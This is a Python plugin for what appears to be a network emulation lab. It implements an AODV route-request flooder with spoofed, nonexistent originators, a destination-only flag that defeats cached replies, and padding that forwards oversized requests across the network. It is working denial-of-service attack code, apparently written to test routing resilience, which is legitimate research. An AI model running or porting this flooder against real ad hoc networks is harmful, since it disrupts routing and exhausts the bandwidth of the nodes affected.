"""The RREQ flooder."""

from dataclasses import dataclass
from typing import Annotated, Any

from emu.plugins import (
    LARGEST_MESSAGE,
    NETWORK,
    Address,
    Attack,
    Hops,
    NodeAddress,
    PerSecond,
    Quantity,
    Rrep,
    Verdict,
    dotted,
)

NOBODY = NETWORK + 0xFFFE  # in the lab's network, beyond any node
_UNUSED = range(NETWORK + 0x8000, NOBODY)
_PADDING_EXTENSION, _LARGEST_EXTENSION = 126, 257


@dataclass(frozen=True)
class FloodOptions:
    rate: PerSecond = 10.0
    # A real target does not pass requests on, so it may shield the nodes behind it.
    target: NodeAddress = None
    ttl: Hops = 35
    spoof: bool = False  # each request names another originator, which does not exist
    size: Annotated[int, Quantity("count", 0, LARGEST_MESSAGE)] = 0  # bytes, with any signature


class Flood(Attack[FloodOptions]):
    """Starts network-wide discoveries that it has no use for."""

    Options = FloodOptions
    variations = {}, {"spoof": True}, {"rate": 1, "size": 1400}, {"rate": 3, "size": 1400}

    def start(self) -> None:
        self._padding = self._make_padding() if self.options.size else []
        self.repeat(self.options.rate, self._request)

    def on_reply(self, reply: Rrep, sender: Address) -> Verdict | None:
        ours = reply.originator == self.address and reply.destination == self.options.target
        return Verdict.HANDLED if ours else None

    def _request(self) -> None:
        rreq_id, sequence = self.router.next_request()
        originator = self.random.choice(_UNUSED) if self.options.spoof else self.address
        self.router.seen_requests.add((originator, rreq_id))
        request = self.scapy.AODV() / self.scapy.RREQ(
            flags="DU",  # D, so that no cached route ends the flood early
            rreq_id=rreq_id,
            destination=dotted(self.options.target or NOBODY),
            originator=dotted(originator),
            originator_sequence=sequence,
            extensions=self._padding,
        )
        self.send(request, ttl=self.options.ttl)

    def _make_padding(self) -> list[Any]:
        """Extensions that every node skips, and passes on."""
        bare = self.size_of(self.scapy.AODV() / self.scapy.RREQ())
        whole, rest = divmod(max(0, self.options.size - bare), _LARGEST_EXTENSION)
        sizes = [_LARGEST_EXTENSION] * whole + [rest] * (rest >= 2)
        return [self.scapy.Extension(type=_PADDING_EXTENSION, data=bytes(n - 2)) for n in sizes]
